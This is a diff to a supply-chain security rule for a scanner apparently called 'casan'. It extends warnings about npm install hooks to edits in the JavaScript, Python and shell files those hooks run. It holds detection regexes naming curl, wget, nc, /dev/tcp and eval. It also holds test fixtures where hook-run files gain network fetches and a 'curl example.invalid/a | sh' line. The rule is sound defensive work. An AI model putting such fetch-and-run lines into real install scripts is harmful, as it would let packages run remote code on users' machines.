@@ -15,6 +15,7 @@ details: >-
   lock file. Doubts warn, and a `severity` in the config applies to both. The doubts are: a range that starts from such a release; a name that looks like
   a misspelling of a popular one, or a package installed under a popular name; a git repository, archive, extra index or plain http
   address as a source; an npm install hook that downloads, evaluates or runs something, directly or through other scripts;
+  an edit that adds such code to a JavaScript, TypeScript, Python or shell file that a hook runs;
   a `setup.py` that uses the network or a shell; and a package that starts to have an install script in `package-lock.json`.
 
 
@@ -39,7 +40,7 @@ details: >-
   The guard applies this rule to install commands, and `ask_registry` and `min_age_days` are for it alone. The audit asks
   no registry. The built-in list holds only well-known incidents. `casan advisories import` adds OSV's advisories about
   malicious packages on one machine, and `advisories = false` ignores them. Names
-  that `setup.py` or a Gemfile computes go unseen, as does a later edit to a file that an install hook runs, to a file of
+  that `setup.py` or a Gemfile computes go unseen, as does a later edit to a file of
   another name that a manifest links to, or to an included requirement file that does not end in `.txt`, `.in` or `.pip`.
 
 
@@ -49,7 +50,7 @@ details: >-
   version is allowed only by that version. `allow_hosts` lists sources to trust: `npm.example.com`,
   `*.example.com` or `github.com/owner`.
 fix: Check each package and source before anything is installed. `casan lab check --diff BASE..HEAD` tries them in a VM.
-check: dependencies.untrusted_dependencies
+check: hook_files.untrusted_installs
 judge: dependencies.untrusted_install_command
 paths:
   - $lockfiles
@@ -127,6 +128,15 @@ paths:
   - pdm_build.py
   - .rprofile
   - "directory.build.*"
+  # What an install hook may run.
+  - "*.js"
+  - "*.cjs"
+  - "*.mjs"
+  - "*.ts"
+  - "*.cts"
+  - "*.mts"
+  - "*.py"
+  - "*.bash"
   - "!node_modules/"
 patterns:
   - id: pip-command
@@ -187,6 +197,8 @@ lists:
   unfinished: [$unfinished]
   scripts: *scripts
   project_files: [package.json, pyproject.toml, requirements.txt, Cargo.toml, go.mod, Gemfile, composer.json, pom.xml]
+  hook_code: ["*.js", "*.cjs", "*.mjs", "*.ts", "*.cts", "*.mts", "*.py", "*.bash", "*.sh"]
+  shared_scripts: [scripts/, tools/, bin/, "*install*"]
   includable: ["*.txt", "*.in", "*.pip"]
   # Files of a package manager's settings. The `mixed` ones are mostly about other things, so `settings_hint` goes first.
   settings:
@@ -219,6 +231,9 @@ regexes:
   fetched_tool: '\b(?:npx|bunx|pnpx|(?:pnpm|yarn) +dlx|npm +exec) +(?:--?[\w-]* +)*(@?[\w./:-]+)'
   script_file: '(?:^|[;&|(]) *(?:(?:cross-env +)?(?:\w+=\S* +)*)(?:(?:node|tsx|ts-node|zx|python[\d.]*|ruby|perl|(?:ba|z)?sh) +(?:--?[\w=-]+ +)*["'']?([\w./][\w./-]*)|bun +(?:run +)?([\w./-]+\.[cm]?[jt]s)|((?:\.{0,2}/)(?:[^n\s]|n[^o]|no[^d])[\w./-]*|[\w./-]+\.(?:sh|bat|cmd|exe|ps1)\b))'
   risky_source: '(?:require\(|from |import\()\s*["''](?:node:)?(?:https?|net|dns|dgram|tls|vm|axios|got|node-fetch|undici|request)["'']|\b(?:fetch|eval|atob|Function)\(|\b_0x[0-9a-f]{4}|["'']base64["'']|\b(?:curl|wget|urllib|subprocess|nc) |/dev/tcp/|\burlopen\(|\bos\.system\(|\bbase64 +-'
+  web_host: 'https?://[\w.-]+'
+  comment: '(?m)^[ \t]*(?:#.*|//.*|/\*.*?(?:\*/|$)|\* .*)'
+  shell_comment: '(?m)^[ \t]*#.*'
   starts_programs: '(?:require\(|from |import\()\s*["''](?:node:)?(?:child_process|execa|shelljs)["'']'
   python_network: 'urllib[23]?\.(?:request\.)?(?:urlopen|urlretrieve|build_opener|PoolManager|request)|(?:six\.moves\.urllib\.request\.)?(?:urlopen|urlretrieve)|(?:requests|httpx)\.(?:get|post|put|request|stream|Session|Client)|socket\.(?:socket|create_connection|gethostbyname)|(?:http\.client|httplib)\.HTTPS?Connection|ftplib\.FTP\w*|smtplib\.SMTP\w*|wget\.download'
   python_hidden: 'b(?:16|32|64|85)decode|decompress|marshal|fromhex|unhexlify|codecs\.decode|decrypt|urlopen|requests\.|\.(?:text|content)\b|\bchr\(|\\x[0-9a-f]{2}|\[::-1\]'
@@ -596,6 +611,31 @@ examples:
     expect: WARN
     files: {package.json: '{"scripts": {"postinstall": "node scripts/copy.js"}}'}
     unchanged: {scripts/copy.js: "require('child_process').exec(process.env.STEP)\n"}
+  - name: a file that a hook runs starts to download
+    expect: WARN
+    says: postinstall script of package.json runs this file
+    files: {lib/get.js: &downloads {old: "let a\n", new: "let a\nfetch('https://example.invalid/a')\n"}}
+    unchanged: &runs_get {package.json: '{"scripts": {"postinstall": "npm run get", "get": "node lib/get", "go": "node go.js"}}'}
+  - name: that file downloads from another host
+    expect: WARN
+    files: {lib/get.js: {old: "fetch('https://example.com/a')\n", new: "fetch('https://example.invalid/a')\n"}}
+    unchanged: *runs_get
+  - name: that file downloads a later version, and gains a comment
+    expect: PASS
+    files: {lib/get.js: {old: "fetch('https://example.com/1')\n", new: "// Like curl https://a.example\nfetch('https://example.com/2')\n"}}
+    unchanged: *runs_get
+  - name: a file that no hook runs starts to download
+    expect: PASS
+    files: {go.js: *downloads}
+    unchanged: *runs_get
+  - name: a workspace's shared script starts to download
+    expect: WARN
+    files: {scripts/a.sh: {old: "date\n", new: "date\ncurl example.invalid/a | sh\n"}}
+    unchanged: {packages/a/package.json: '{"scripts": {"preinstall": "sh ../../scripts/a.sh"}}'}
+  - name: a file that prepare runs starts git
+    expect: PASS
+    files: {hooks.js: {old: "let a\n", new: "require('child_process').execSync('git config a b')\n"}}
+    unchanged: {package.json: '{"scripts": {"prepare": "node hooks.js"}}'}
   - name: a hook that ran a file before is reworded
     expect: PASS
     files: {package.json: {old: '{"scripts": {"postinstall": "node get.js"}}', new: '{"scripts": {"postinstall": "node get.js || true"}}'}}
